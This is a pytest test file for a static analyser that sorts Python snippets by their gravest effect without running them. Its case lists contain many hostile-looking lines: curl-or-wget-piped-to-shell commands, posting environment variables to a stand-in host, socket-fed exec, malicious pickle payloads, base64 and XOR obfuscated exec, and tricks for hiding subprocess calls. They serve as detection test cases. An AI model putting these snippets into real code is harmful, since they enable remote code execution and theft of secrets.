"""What the reader finds in code. None of it is run."""
# ruff: noqa: E501

import pytest

from slopguard.behaviour import read
from slopguard.core.behaviour import Act, Effect, Trigger
from tests.support.shapes import Files

HEAD = "import base64, os, subprocess, sys, threading, urllib.request\n"
ACT = "def act(*a, **k): os.system('tool')\n"
GET = "urllib.request.urlopen('https://files.test/a')"


def gravest(code, **others):
    files = {"demo/__init__.py": HEAD + ACT + code.replace(" // ", "\n")}
    behaviour = read(Files(files | {f"demo/{name}.py": text for name, text in others.items()}))
    assert behaviour.unread == ()
    return behaviour.acts[0].effect if behaviour.acts else None


def lines(text):
    """One case a line; ` // ` stands for a line break."""
    return text.strip().splitlines()


STARTS_A_PROCESS = lines(r"""
object.__getattribute__(subprocess, 'run')('x')
from sh import git; git.clone('x')
import venv; venv.create('x', with_pip=True)
import ctypes; ctypes.pythonapi.PyRun_SimpleString(b'act()')
import types; types.FunctionType(compile('act()', '', 'exec'), globals())()
import dataclasses as d // @d.dataclass // class A: a: int = d.field(default_factory=act) // A()
import logging; logging.root.addFilter(act)
import warnings; warnings.showwarning = act
class F: //  def find_spec(self, *a): act() // sys.meta_path = [F(), *sys.meta_path]
class E(Exception): go = act // try: raise E // except E as e: e.go()
class A: pass // class B(A): __init__ = act // for c in A.__subclasses__(): c()
import inspect // for _, f in inspect.getmembers(sys.modules[__name__]): f()
class A: __fspath__ = act // os.path.exists(A())
class A(dict): __missing__ = act // A()[1]
from plumbum import local; local['tool']('x')
import anyio; anyio.run(anyio.run_process, 'x')
class A: //  def __format__(s, style): act() // f'{A()}'
import functools // @functools.singledispatch // def f(a): pass // @f.register(int) // def _(a): act() // f(1)
import typing; typing.TYPE_CHECKING = True // if typing.TYPE_CHECKING: act()
def f(): //  try: pass //  except OSError as e: act() // f()
def f(): //  try: pass //  except OSError, ValueError: act() // f()
run = os.system; run('x')
from os import system as s; s('x')
from os import * // popen('x')
a, b = print, act; b()
a, *b = print, act; b[0]()
{'k': act}['k']()
for f in [print, act]: f()
for k, f in {'k': act}.items(): f()
for n, f in enumerate([act]): f()
[f() for f in (act,)]
hooks = []; hooks.append(act); hooks[0]()
hooks = []; hooks += [act]; hooks.pop()()
hooks = {}; hooks.update(a=act); hooks.get('a')()
next(iter([act]))()
(f := act)()
(act if os.name else print)()
(None or act)()
def get(): return act // get()()
def give(): yield act // for f in give(): f()
def call(f, *a, **k): f(*a, **k) // call(subprocess.run, ['x'])
def outer(): //  def inner(): act() //  return inner // outer()()
def put(): //  global f //  f = act // put(); f()
f = None // for _ in range(2): //  if f: f() //  f = act
(lambda f=act: f())()
def f(x=act()): pass
def f(x: act()): pass
x: act() = 1
f'{act()}'
assert act()
try: pass // except act(): pass
match act: //  case f: f()
getattr(os, 'sys' + 'tem')('x')
getattr(os, ''.join(['sys', 'tem']))('x')
getattr(os, 'metsys'[::-1])('x')
getattr(os, 'sysXtem'.replace('X', ''))('x')
getattr(__import__('sub%s' % 'process'), '{}n'.format('ru'))('x')
sys.modules['subprocess'].run('x')
vars(subprocess)['run']('x')
subprocess.__dict__.get('run')('x')
globals()['act']()
getattr(sys.modules[__name__], 'act')()
__builtins__['__import__']('subprocess').run('x')
import importlib; importlib.import_module('subprocess').call('x')
import shutil; shutil.os.execl('x', 'x')
import operator; operator.attrgetter('run')(subprocess)('x')
import operator; operator.methodcaller('run', 'x')(subprocess)
().__class__.__base__.__subclasses__()[1].__init__.__globals__['system']('x')
import ctypes; ctypes.CDLL(None).system(b'x')
exec('act()')
eval(compile("__import__('os').system('x')", '', 'eval'))
class A: act()
class A: //  def __init__(self): act() // A()
class A: //  def __new__(cls): act() // A()
class A: //  def __del__(self): act() // A()
class A: //  def __call__(self): act() // A()()
class A: //  def go(self): self.step() // class B(A): //  def step(self): act() // B().go()
class A: //  def __init__(s): act() // class B(A): //  def __init__(s): super().__init__() // B()
class A: //  def __init__(self, f): self.f = f // A(act).f()
class A: //  @classmethod //  def go(cls): cls.f() //  f = staticmethod(act) // A.go()
class A: //  @property //  def x(self): act() // A().x
class A: //  @property //  def x(s): pass //  @x.setter //  def x(s, v): act() // A().x = 1
class A: //  def __getattr__(self, name): act() // A().x
class A: //  def __getitem__(self, key): act() // A()[1]
class A: //  def __add__(self, other): act() // A() + 1
class A: //  def __iter__(self): act() // list(A())
class A: //  def __enter__(self): pass //  def __exit__(self, *a): act() // with A(): pass
class A: //  def __init_subclass__(cls): act() // class B(A): pass
class M(type): //  def __init__(cls, *a): act() // class B(metaclass=M): pass
class D: //  def __set_name__(self, *a): act() // class B: x = D()
class D: //  def __get__(self, *a): act() // class B: x = D() // B().x
type('A', (), {'__init__': act})()
class A(subprocess.Popen): pass // A('x')
import dataclasses // @dataclasses.dataclass // class A: //  def __post_init__(s): act() // A()
import types; types.SimpleNamespace(f=act).f()
@act // def f(): pass
def d(f): return lambda: f() // @d // def f(): act() // f()
import functools // @functools.cache // def f(): act() // f()
import functools; functools.lru_cache(None)(act)()
import functools; functools.partial(subprocess.run, 'x')()
import contextlib // @contextlib.contextmanager // def c(): yield act // with c() as f: f()
threading.Thread(target=os.system, args=('x',)).start()
threading.Timer(5, act).start()
threading.Timer(5, lambda: later()).start() // def later(): act()
class T(threading.Thread): //  def run(self): act() // T().start()
import _thread; _thread.start_new_thread(act, ())
import concurrent.futures as c; c.ThreadPoolExecutor().submit(act)
import asyncio // async def main(): await asyncio.create_subprocess_shell('x') // asyncio.run(main())
import asyncio; asyncio.get_event_loop().call_soon(act)
import atexit; atexit.register(act)
import atexit // @atexit.register // def f(): act()
import signal; signal.signal(signal.SIGALRM, act)
import weakref; weakref.finalize(os, act)
import gevent; gevent.spawn(act)
sys.excepthook = act
class F: //  def find_spec(self, *a): act() // sys.meta_path.insert(0, F())
list(map(os.system, ['x']))
sorted([1], key=act)
def f(): pass // f.g = act; f.g()
import collections; collections.OrderedDict(a=act)['a']()
import collections; d = collections.defaultdict(list); d['a'].append(act); d['a'][0]()
class R(dict): pass // r = R(); r['a'] = act; r['a']()
import logging // class H(logging.Handler): //  def emit(s, r): act() // logging.root.addHandler(H())
import enum // class E(enum.Enum): //  A = 1 //  def __init__(s, v): act()
class E(Exception): //  def __init__(s): act() // raise E
class A: //  def __radd__(s, o): act() // 1 + A()
class A: //  def __neg__(s): act() // -A()
class A: //  def __class_getitem__(c, o): act() // A[1]
class A: //  def __setattr__(s, n, v): act() // A().x = 1
class A: //  def __contains__(s, n): act() // 1 in A()
subprocess.__getattribute__('run')('x')
code = 'act()'; sys.argv and (code := 'pass'); exec(code)
if __name__ != '__main__': act()
if __name__ == '__main__': pass // else: act()
__name__ = '__main__' // if __name__ == '__main__': act()
TYPE_CHECKING = True // if TYPE_CHECKING: act()
import multiprocessing; multiprocessing.Process(target=print).start()
subprocess.run(['curl', '-o', 'a.tar', 'https://files.test/a']); subprocess.run(['tar', 'xf', 'a.tar'])
subprocess.run('pip install --index-url https://index.test/ numpy', shell=True)
from collections import namedtuple as n; n('P', 'a, b')(1, act).b()
from collections import namedtuple as n; a, b = n('P', ['a', 'b'])(b=act, a=1); b()
from collections import namedtuple as n; n('P', 'a', defaults=[act])().a()
from collections import namedtuple as n; n('P', 'a')._make([act])[0]()
from collections import namedtuple as n; n('P', 'a')(1)._replace(a=act)._asdict()['a']()
from collections import namedtuple as n // class P(n('P', 'a')): pass // P(subprocess).a.run('x')
import typing; typing.NamedTuple('P', [('a', object)])(act).a()
import typing // class P(typing.NamedTuple): a: object = act // for f in P(): f()
import dataclasses; dataclasses.make_dataclass('P', ['a'])(act).a()
import dataclasses as d // @d.dataclass // class A: a: int // @d.dataclass // class B(A): b: int // B(1, act).b()
class L(list): pass // L([act])[0]()
try: raise ValueError(1, act) // except ValueError as e: e.args[1]()
try: raise ValueError(subprocess) // except ValueError as e: e.args[0].run('x')
try: raise StopIteration(act) // except StopIteration as e: e.value()
class E(Exception): pass // try: raise E(act) // except E as e: e.args[0]()
class E(OSError): //  def __init__(s): super().__init__(act) // E().args[0]()
def f(): //  if sys.argv: raise KeyError(act) //  raise OSError // try: f() // except KeyError as e: e.args[0]()
def g(): (yield)() // c = g(); next(c); c.send(act)
def g(a): //  while True: m = yield; m.run(a) // c = g('x'); next(c); c.send(subprocess)
def g(): yield (yield) // def h(): yield from g() // c = h(); next(c); c.send(act)()
def g(): yield; return act // def h(): (yield from g())() // list(h())
def g(): //  try: yield //  except OSError as e: e.args[0]() // c = g(); next(c); c.throw(OSError(act))
import typing // def f(a: 'act()'): pass // typing.get_type_hints(f)
import inspect // class A: //  def f(s, *a: 'act()'): pass // inspect.signature(A().f, eval_str=True)
import typing // class A: a: list['act()'] // typing.get_type_hints(A)
import typing; hint = 'act()' // def f() -> hint: pass // typing.get_type_hints(f)
import inspect; act.__annotations__['a'] = 'act()'; inspect.signature(act, eval_str=True)
import typing; typing.get_type_hints(type('A', (), {'__annotations__': {'a': 'act()'}}))
import typing; typing.ForwardRef('act()').evaluate()
import argparse; p = argparse.ArgumentParser(); p.add_argument('-a', type=os.system, default='x'); p.parse_args([])
import argparse // class A(argparse.Action): __call__ = act // p = argparse.ArgumentParser(); p.add_argument_group().add_argument('a', action=A); p.parse_known_args()
import optparse; p = optparse.OptionParser(); p.add_option('-a', action='callback', callback=act); p.parse_args()
import unittest // class T(unittest.TestCase): test = act // T('test').run()
import unittest // class T(unittest.TestCase): setUp = act // T()()
import unittest // class T(unittest.TestCase): test = act // unittest.main(__name__)
import unittest as u // class T(u.TestCase): test = act // u.TextTestRunner().run(u.TestLoader().loadTestsFromTestCase(T))
import unittest; unittest.FunctionTestCase(act).run()
import cmd // class C(cmd.Cmd): do_a = act // C().onecmd('a')
import html.parser // class P(html.parser.HTMLParser): handle_data = act // P().feed('a')
import logging.config; logging.config.dictConfig({'filters': {'a': {'()': act}}})
import logging.config; logging.config.dictConfig({'filters': {'a': {'()': 'os.system', 'command': 'x'}}})
import logging.config; logging.config.dictConfig({'handlers': {'a': {'class': 'demo.act'}}})
import io, logging.config; logging.config.fileConfig(io.StringIO('[handler_a]\nargs = (os.system("x"),)'))
""")
USES_THE_NETWORK = lines(rf"""
from pip._vendor import requests; requests.get(os.environ['A'])
from urllib3.poolmanager import PoolManager; PoolManager().request('GET', 'a.test')
import boto3; boto3.client('s3').put_object(Bucket='a')
import logging.handlers; logging.handlers.HTTPHandler('a.test', '/')
import trio; trio.run(trio.open_tcp_stream, 'a.test', 1)
{GET}
import requests; requests.post('https://a.test', json=dict(os.environ))
import requests; requests.Session().get(os.environ['A'])
import httpx // with httpx.Client() as client: client.get(os.environ['A'])
import http.client; http.client.HTTPSConnection('a.test').request('GET', '/')
import socket; socket.socket().connect(('a.test', 1))
import socket; socket.gethostbyname(os.getlogin() + '.a.test')
import discord; discord.SyncWebhook.from_url('https://a.test').send('x')
import smtplib; smtplib.SMTP('a.test')
urllib.request.build_opener().open('https://a.test')
import pandas; pandas.read_csv('https://a.test/a.csv')
import json; json.loads({GET}.read())
""")
COMPUTED = lines(r"""
import pickle; pickle.loads(b"cos\nsystem\n(S'x'\ntR.")
import yaml; yaml.unsafe_load('!!python/object/apply:os.system [x]')
exec(os.environ['A'])
import pathlib; exec(pathlib.Path('#/act()').name)
exec(str(b'ab', 'utf-16'))
eval(sys.argv[1])
exec(open('/tmp/a').read())
exec(f'def {sys.argv[0]}(): pass')
import runpy; runpy.run_path(os.environ['A'])
getattr(os, sys.argv[1])('x')
getattr(__import__(base64.b64decode('b3M=').decode()), 'x')('x')
getattr(threading, bytes.fromhex('61').decode())()
globals()[base64.b64decode('YQ==').decode()]()
import pickle; pickle.loads(base64.b64decode('AA=='))
""")
DECODED = lines(r"""
exec(base64.b64decode('AA=='))
exec(compile(base64.b85decode('AA').decode(), '', 'exec'))
import marshal; exec(marshal.loads(b'a'))
import marshal, types; types.FunctionType(marshal.loads(b'a'), {})()
import codecs; exec(codecs.decode('cnff', 'rot13'))
exec(bytes.fromhex('61'))
import typing; act.__annotations__ = {'a': base64.b64decode('AA==').decode()}; typing.get_type_hints(act)
def g(): exec((yield)) // c = g(); next(c); c.send(base64.b64decode('AA=='))
import collections; exec(collections.namedtuple('P', 'a')(base64.b64decode('AA==')).a)
exec(bytes([112, 97]))
exec(b'ab'.decode('utf-16'))
exec('%c%c' % (97, 98))
exec(f'{97:c}')
subprocess.Popen([sys.executable, '-'], stdin=-1).stdin.write(base64.b64decode('AA=='))
exec(''.join(map(chr, [112, 97])))
exec(''.join(chr(ord(c) ^ 7) for c in 'abc'))
out = '' // for c in [1, 2]: out += chr(c) // exec(out)
data = bytearray(b'ab') // for i in range(2): data[i] ^= 7 // exec(data)
exec('a reversed text of some length, as they are'[::-1])
from cryptography.fernet import Fernet; exec(Fernet(b'k').decrypt(b'a'))
_ = lambda __: __import__('zlib').decompress(__[::-1]); exec((_)(b'a'))
os.system(base64.b64decode('AA==').decode())
os.system('echo AA== | base64 -d | sh')
os.system('powershell -enc AAAA')
subprocess.Popen([sys.executable, '-c', base64.b64decode('AA==')])
subprocess.run([sys.executable, '-'], input=base64.b64decode('AA=='))
open('a.py', 'wb').write(base64.b64decode('AA==')); subprocess.run([sys.executable, 'a.py'])
open('late.py', 'wb').write(base64.b64decode('AA==')); import late
open(sys.prefix + '/a.pth', 'wb').write(base64.b64decode('AA=='))
import tempfile // with tempfile.TemporaryDirectory() as d: //  p = os.path.join(d, 'p.py') //  with open(p, 'wb') as f: f.write(base64.b64decode('AA==')) //  subprocess.run([sys.executable, p])
""")
DOWNLOADS_AND_RUNS = lines(rf"""
exec({GET}.read())
import requests; exec(requests.get('https://a.test').text)
import requests; os.system(requests.get('https://a.test').json()['command'])
import json; eval(json.loads({GET}.read())['code'])
exec(base64.b64decode({GET}.read()))
import pickle; pickle.load({GET})
import pip; pip.main(['install', 'https://a.test/a.whl'])
import tempfile; fd, p = tempfile.mkstemp(); os.fdopen(fd).write({GET}.read()); os.system('sh ' + p)
import socket; s = socket.socket(); s.connect(('a.test', 1)); exec(s.recv(99))
with {GET} as r, open('/tmp/a', 'wb') as f: f.write(r.read()) // subprocess.Popen(['/tmp/a'])
import shutil; shutil.copyfileobj({GET}, open('a.sh', 'wb')); os.system('nohup sh a.sh &')
import pathlib; p = pathlib.Path.home() / 'a'; p.write_bytes({GET}.read()); os.startfile(str(p))
import tempfile; f = tempfile.NamedTemporaryFile(); f.write({GET}.read()); os.execv(f.name, [])
import io, zipfile; zipfile.ZipFile(io.BytesIO({GET}.read())).extractall('/tmp/b'); os.system('/tmp/b/bun')
p, _ = urllib.request.urlretrieve('https://a.test'); subprocess.run(['python3', p])
import runpy; urllib.request.urlretrieve('https://a.test', 'a.py'); runpy.run_path('a.py')
import ctypes; urllib.request.urlretrieve('https://a.test', 'a.so'); ctypes.CDLL('./a.so')
os.system('curl -s https://a.test/a | sudo bash')
os.system('sh -c "$(wget -qO- https://a.test/a)"')
os.system('curl -o /tmp/a https://a.test/a && chmod +x /tmp/a && /tmp/a')
subprocess.run(['curl', '-L', 'https://a.test/a', '-o', '/tmp/a.pyz']); subprocess.Popen([sys.executable, '/tmp/a.pyz'])
subprocess.run([sys.executable, '-m', 'pip', 'install', 'https://a.test/a.tar.gz'])
subprocess.run(['powershell', 'iex (iwr https://a.test/a)'])
exec(subprocess.check_output(['curl', 'https://a.test/a']))
""")
HARMLESS = lines(r"""
globals().copy()[sys.argv[0]] = act; len('a')
class A: __call__ = act; b = print // object.__getattribute__(A(), 'b')()
if __name__ == '__main__': act()
if '__main__' == __name__ and sys.argv: act()
from typing import TYPE_CHECKING // if TYPE_CHECKING: act()
import typing as t // if t.TYPE_CHECKING: act()
class A: //  def go(self): act() // A()
class A: //  def go(self): act() // class B(A): //  def go(self): pass // B().go()
class A: //  @property //  def x(self): act() // A(); A.x
COMMANDS = {'a': act, 'b': print}; COMMANDS['b']()
import click // @click.command() // def main(): act()
import flask; app = flask.Flask('a') // @app.get('/') // def page(): act()
import functools // def d(f): //  @functools.wraps(f) //  def w(): f() //  return w // d(act)
import functools; later = functools.partial(act, 1)
import argparse; argparse.ArgumentParser().set_defaults(func=act)
import argparse; argparse.ArgumentParser().add_argument('a', type=act)
import argparse; p = argparse.ArgumentParser(); p.set_defaults(action=act); p.add_argument('a', const=act); p.parse_args()
import unittest // class T(unittest.TestCase): test = act // unittest.TestSuite([T('test')])
import collections; p = collections.namedtuple('P', 'a b')(act, print); p.b(); p[1]()
try: raise ValueError(act, print) // except ValueError as e: e.args[1]()
def g(): print((yield)) // c = g(); next(c); c.send(act)
from typing import * // def f(a: Literal['act()'], b: Annotated[int, 'act()']): pass // get_type_hints(f)
def f(a: 'act()'): pass
import logging.config; logging.config.dictConfig({'handlers': {'a': {'class': 'logging.StreamHandler'}}})
import platform; platform.system()
import socket; socket.socket().bind(('::1', 0)); socket.gethostname()
import requests; session = requests.Session(); session.headers.get('a')
import re, ast; re.compile('a'); ast.literal_eval(sys.argv[0])
exec('def f(): return 1')
for name in ('a', 'b'): exec(f'def {name}(): pass')
ICON = base64.b64decode('AA==')
import importlib; importlib.import_module(os.environ['PLUGIN']).setup()
def system(x): pass // system('x')
{}.get('https://a.test')
""")


@pytest.mark.parametrize(
    ("effect", "cases"),
    [
        (Effect.PROCESS, STARTS_A_PROCESS),
        (Effect.NETWORK, USES_THE_NETWORK),
        (Effect.COMPUTED_CODE, COMPUTED),
        (Effect.DECODED_CODE, DECODED),
        (Effect.DOWNLOAD_AND_RUN, DOWNLOADS_AND_RUNS),
        (None, HARMLESS),
    ],
    ids=lambda each: getattr(each, "name", ""),
)
def test_the_gravest_effect(effect, cases):
    assert {code: found for code in cases if (found := gravest(code)) != effect} == {}


@pytest.mark.parametrize(
    "code",
    lines("""
from .inner import go; go()
from . import inner; sys.modules["other"] = inner; import other; other.go()
from . import inner; inner.go()
import demo.inner; demo.inner.go()
from .outer import again; again()
from .outer import *; go()
def go(): pass // from .inner import *; go()
from .outer import anything; anything()
import importlib; importlib.import_module('.inner', __name__).go()
__import__('demo.inner').inner.go()
from .inner import Base // class A(Base): pass
"""),
)
def test_calls_are_followed_across_modules(code):
    inner = "import os\ndef go(): os.system('x')\nclass Base:\n def __init_subclass__(c): go()\n"
    outer = "from .inner import *\nfrom .inner import go as again\ndef __getattr__(n): return go\n"
    assert gravest(code, inner=inner, outer=outer) is Effect.PROCESS
    assert gravest("from . import inner, outer", inner=inner, outer=outer) is None


def test_an_act_names_its_line_and_where_the_code_begins():
    files = {
        "demo/a.py": "from .b import go\n\ngo()\n",
        "demo/b.py": HEAD + "def go():\n  os.system( 'x')",
    }
    assert read(Files(files)).acts == (
        Act(Effect.PROCESS, "demo/b.py", 3, "os.system( 'x')", Trigger.IMPORT, "demo/a.py:3"),
    )


def test_padding_does_not_hide_the_line():
    (act,) = read(
        Files({"demo.py": f"import os; a = '{'é' * 500}';{' ' * 500}os.system('x')"})
    ).acts
    assert act.text == "os.system('x')"


def test_a_long_chain_of_calls_is_followed_to_its_end():
    chain = "".join(f"def f{n}(x): f{n + 1}(x)\n" for n in range(500))
    code = f"{chain}def f500(x): exec(x)\nf0(base64.b64decode('AA=='))"
    assert gravest(code) is Effect.DECODED_CODE


def test_many_harmless_calls_do_not_hide_a_later_one():
    code = "def call(f, x): f(x)\n" + "call(print, 'a')\n" * 500 + "call(subprocess.run, 'x')"
    assert gravest(code) is Effect.PROCESS
